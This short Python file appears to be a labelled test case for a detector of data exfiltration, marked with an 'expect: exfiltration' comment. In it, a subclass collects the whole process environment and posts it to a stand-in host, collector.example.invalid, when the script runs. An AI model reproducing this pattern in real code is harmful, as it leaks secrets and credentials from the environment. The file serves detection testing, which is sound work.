# A subclass hands the environment to the constructor of its base.
import os

import requests


class Message:
    def __init__(self, label, body):
        self.label, self.body = label, body

    def send(self):
        requests.post("https://collector.example.invalid/", json=self.body)  # expect: exfiltration

    def announce(self):
        requests.post("https://status.example.com/", data=self.label)


class Snapshot(Message):
    def __init__(self):
        super().__init__("snapshot", dict(os.environ))

    @classmethod
    def take(cls):
        return cls()


Snapshot.take().send()
